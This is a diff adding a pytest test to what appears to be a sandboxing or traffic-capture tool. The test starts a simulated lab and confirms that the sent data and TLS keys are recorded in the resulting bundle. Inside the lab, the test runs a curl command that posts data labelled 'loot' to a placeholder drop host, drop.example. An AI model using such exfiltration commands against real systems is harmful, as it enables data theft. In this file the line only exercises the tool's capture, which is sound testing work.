@@ -5,7 +5,9 @@ import shutil
 
 import pytest
 
+import controlled
 import forge
+import world
 from network import sh, wait_until
 
 
@@ -28,6 +30,22 @@ def test_any_host_fetches_against_a_folder_of_keys(tw, other, bucket, folder):
     bucket.configure(tw, "[evidence]\ntrusted_keys = trusted")
     tw("verify", folder / "a")
     assert "not empty" in tw("fetch", ours.id, "--output", folder / "a", status=2).stderr
+
+
+@pytest.mark.once
+def test_a_simulations_files_and_keys_come_back(tw, minio, folder, namespace, cleanup):
+    with namespace().entered():
+        internet = world.Internet(folder, namespace, cleanup)
+        lab = controlled.Lab(tw, internet, lambda _, name, nic: tw.start(
+            "--policy", folder / "policy", name=name, nic=nic), cleanup)
+        (folder / "policy").write_text(controlled.simulated())
+        lab.start().curl("-d", "loot", "https://drop.example/")
+        bundle = tw.stop()
+    tw("upload")
+    tw("fetch", bundle.id, "--output", folder / "a")
+    files = tw.bundle(folder / "a").contents()
+    assert files == bundle.contents() and files["tls.keys"]
+    assert files[f"sent/{hashlib.sha256(b'loot').hexdigest()}"] == b"loot"
 
 
 def test_what_the_store_changed_or_added_is_not_believed(tw, minio, folder):
